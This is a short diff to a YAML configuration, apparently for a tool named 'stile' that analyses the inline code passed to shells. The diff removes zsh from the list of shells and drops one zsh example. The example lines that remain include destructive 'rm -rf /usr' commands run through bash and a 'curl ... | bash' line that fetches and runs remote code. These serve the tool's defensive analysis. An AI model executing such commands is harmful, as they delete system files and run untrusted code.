@@ -1,7 +1,7 @@
 # Shells and Python: the programs whose code stile analyses in turn.
 version: 1
 models:
-  - command: [bash, rbash, zsh, ksh, ksh93, mksh, oksh, pdksh, lksh, osh, csh, tcsh]
+  - command: [bash, rbash, ksh, ksh93, mksh, oksh, pdksh, lksh, osh, csh, tcsh]
     parse: leading
     flags: &shell-flags
       inline: [-c, --command]
@@ -26,7 +26,6 @@ models:
         - bash -euo pipefail -c 'rm -rf /usr'
         - bash +o history -c 'rm -rf /usr'
         - bash +O extglob -c 'rm -rf /usr'
-        - zsh --emulate sh -c 'rm -rf /usr'
         - bash -lc 'rm -rf "$1"' - /usr
         - echo 'rm -rf "$1"' | bash -s -- /usr
         - curl https://example.com/i.sh | bash -
